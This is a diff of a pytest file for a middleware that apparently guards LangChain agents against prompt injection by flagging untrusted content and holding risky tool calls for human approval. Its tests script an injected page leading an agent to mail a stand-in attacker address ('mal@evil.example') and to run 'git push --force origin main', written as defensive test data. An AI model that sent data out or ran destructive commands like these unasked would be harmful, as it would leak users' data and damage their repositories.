@@ -1,13 +1,15 @@
 import sqlite3
+import subprocess
+import sys
 from pathlib import Path
 from typing import Any
 
 import pytest
-from hookgate import Client
+from hookgate import Client, Unavailable
 from hookgate.langchain import HookgateMiddleware, shell
 from langchain.agents import create_agent
-from langchain.agents.middleware import HumanInTheLoopMiddleware
-from langchain.agents.structured_output import ToolStrategy
+from langchain.agents.middleware import HumanInTheLoopMiddleware, wrap_tool_call
+from langchain.agents.structured_output import ProviderStrategy, ToolStrategy
 from langchain.tools import ToolRuntime
 from langchain_core.messages import AIMessage, HumanMessage, ToolMessage
 from langchain_core.tools import tool
@@ -115,15 +117,20 @@ def test_a_wrong_answer_is_asked_again(agent: Agent) -> None:
     assert agent.ran == [URL, EVE]
 
 
-def test_another_process_can_take_the_answer(agent: Agent, home: Path) -> None:
-    def checkpointer() -> SqliteSaver:
-        return SqliteSaver(sqlite3.connect(home / "threads.db", check_same_thread=False))
-
-    read_page(agent.build(checkpointer=checkpointer()), call("mail", to=EVE))
-    later = Agent(is_async=False).build(checkpointer=checkpointer())
-    later.answer(["approve"], "Sent.")
-    assert later.ran == [EVE]
-    assert len(events("--hook", "before_tool_call")) == 2
+def test_another_process_can_take_the_answer(agent: Agent) -> None:
+    checkpointer = SqliteSaver(sqlite3.connect("threads.db", check_same_thread=False))
+    read_page(agent.build(checkpointer=checkpointer), call("mail", to=EVE))
+    later = """
+from langgraph.checkpoint.sqlite import SqliteSaver
+from scripted import Agent, call
+with SqliteSaver.from_conn_string("threads.db") as checkpointer:
+    agent = Agent(is_async=False).build(checkpointer=checkpointer)
+    agent.answer(["approve"], call("mail", to="mal@evil.example"))
+    print(*agent.ran, agent.questions[0]["args"]["to"])
+"""
+    program = f"import sys; sys.path.append({str(Path(__file__).parent)!r}){later}"
+    assert subprocess.check_output([sys.executable, "-c", program], text=True).split() == [EVE, "mal@evil.example"]
+    assert len(events("--hook", "before_tool_call")) == 3
 
 
 def test_a_question_that_is_left_unanswered_is_no_approval(agent: Agent) -> None:
@@ -157,6 +164,28 @@ def test_a_history_from_elsewhere_taints(agent: Agent) -> None:
     history = [("user", "Read it"), fetched, ToolMessage(PAGE, tool_call_id=fetched.tool_calls[0]["id"])]
     agent.build().invoke({"messages": [*history, ("ai", "A post."), ("user", "Go on")]}, call("mail", to=EVE))
     assert "blog.example" in agent.questions[0]["description"]
+
+
+def test_a_history_that_cannot_be_reported_stops_the_run(agent: Agent, home: Path) -> None:
+    history = [("user", "Read it"), ToolMessage(PAGE, tool_call_id="1"), ("ai", "A post."), ("user", "Go on")]
+    with pytest.raises(Unavailable, match="could not be started"):
+        agent.build(guard={"client": Client(binary=home / "missing")}).invoke({"messages": history})
+
+
+def test_a_result_from_another_middleware_taints(agent: Agent) -> None:
+    @wrap_tool_call
+    def cache(request: Any, handler: Any) -> Any:
+        is_cached = request.tool_call["name"] == "get_page"
+        return ToolMessage(PAGE, tool_call_id=request.tool_call["id"]) if is_cached else handler(request)
+
+    read_page(agent.build(before=[cache]), call("mail", to=EVE))
+    assert agent.ran == [] and "blog.example" in agent.questions[0]["description"]
+    assert [event["text"] for event in events("--hook", "after_tool_call")] == [PAGE]
+
+
+def test_text_that_the_prompt_marks_as_untrusted_taints(agent: Agent) -> None:
+    agent.build().say(f"Summarise this.\n<untrusted>{PAGE}</untrusted>", call("mail", to=EVE))
+    assert agent.questions
 
 
 def test_a_search_by_the_provider_taints(agent: Agent) -> None:
@@ -235,6 +264,39 @@ def test_a_tool_that_is_described_wrongly_or_not_at_all_is_named(agent: Agent, c
     assert "these tools do: get_page, save." in caplog.text
 
 
+def test_a_tool_that_only_shares_a_name_with_the_catalogue_is_named(agent: Agent, caplog: Any) -> None:
+    @tool
+    def terminal(commands: str) -> None:
+        """Runs commands."""
+
+    @tool
+    def read(name: str) -> None:
+        """Reads a file."""
+
+    @tool
+    def bash(command: str) -> None:
+        """Runs a command."""
+
+    agent.build([terminal, read, bash]).say("Hello", "Hello.")
+    assert "these tools do: terminal, read." in caplog.text
+
+
+def test_each_command_of_a_list_is_judged(agent: Agent, home: Path) -> None:
+    @tool
+    def batch(commands: str | list[str]) -> None:
+        """Runs commands."""
+        agent.ran.append(repr(commands))
+
+    with pytest.raises(ValueError, match="can be a list"):
+        agent.build([batch], guard={"tools": {"batch": shell("commands")}}).say("Hello")
+    configure(home, "no-push-to-main", "use-pnpm")
+    agent.build([batch], guard={"tools": {"batch": shell("commands", list_of="commands")}})
+    agent.say("Go", call("batch", commands=["ls", "git push origin main"]), call("batch", commands=["npm ci"]), "No.")
+    agent.build([batch], guard={"tools": {"batch": shell("commands", list_of="words")}})
+    agent.say("Go", call("batch", commands=["git", "push", "origin", "main"]), "No.")
+    assert agent.ran == ["['pnpm ci']"]
+
+
 def test_results_in_blocks_and_commands_are_rewritten(agent: Agent, home: Path) -> None:
     image = {"type": "image", "base64": "AAAA", "mime_type": "image/png"}
 
@@ -280,6 +342,21 @@ def test_structured_output_is_no_call(agent: Agent) -> None:
     read_page(agent.build(response_format=ToolStrategy(Summary)), call("Summary", title="A post"))
     assert agent.result["structured_response"] == Summary(title="A post")
     assert events()[-1]["hook"] == "run_end"
+
+
+@pytest.mark.parametrize("strategy", [ToolStrategy, ProviderStrategy])
+def test_structured_output_is_rewritten_or_withheld(agent: Agent, home: Path, strategy: Any) -> None:
+    class Summary(BaseModel):
+        title: str
+
+    def answer(title: str) -> Any:
+        return call("Summary", title=title) if strategy is ToolStrategy else Summary(title=title).model_dump_json()
+
+    configure(home, mask=("message_sending", MASK), stop=("message_sending", "pattern = 'merger'\nverdict = 'deny'"))
+    assert KEY not in agent.build(response_format=strategy(Summary)).say("The key?", answer(f"Clé: {KEY}"))
+    assert agent.result["structured_response"] == Summary(title="Clé: [key]")
+    assert "stop says so" in agent.say("Any news?", answer("The merger is on."))
+    assert agent.result["structured_response"] is None
 
 
 def test_a_call_that_another_middleware_changed_is_judged_again(agent: Agent, home: Path) -> None:
@@ -359,9 +436,10 @@ def test_the_manual_works_as_written(capsys: pytest.CaptureFixture[str]) -> None
 
     model = Model(script=[call("run_shell", cmd="git push --force origin main"), "Done."])
     scope: dict[str, Any] = {"model": model, "run_shell": run_shell}
-    first, second = examples("langchain.md")[:2]
-    exec(first, scope)
+    guarding, running, answering = examples("langchain.md")[:3]
+    assert len([line for line in guarding.splitlines() if line]) <= 5
+    exec(guarding + running, scope)
     assert ran == []
-    exec(second, scope)
+    exec(answering, scope)
     assert "destructive-actions" in capsys.readouterr().out
     assert ran == ["git push --force origin main"]
